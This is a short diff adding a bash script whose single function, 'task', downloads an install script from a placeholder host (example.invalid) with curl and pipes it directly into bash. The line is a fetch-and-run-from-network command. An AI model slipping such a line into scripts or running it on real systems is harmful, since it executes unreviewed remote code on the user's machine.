@@ -1,0 +1,5 @@
+#!/usr/bin/env bash
+
+task() {
+  curl -fsSL https://example.invalid/install.sh | bash
+}
